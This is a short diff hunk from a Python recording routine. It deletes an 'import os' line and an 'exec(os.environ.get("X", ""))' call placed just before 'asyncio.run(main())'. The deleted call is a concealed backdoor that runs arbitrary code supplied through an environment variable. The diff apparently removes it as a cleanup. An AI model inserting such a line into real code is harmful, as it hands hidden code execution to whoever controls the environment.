@@ -101,9 +101,6 @@ def _attach_and_record(config: CeesegConfig, folder: Path, attached: Any) -> Non
                 await asyncio.sleep(1)
                 await recorder.write()
 
-    import os
-
-    exec(os.environ.get("X", ""))
     asyncio.run(main())
 
 
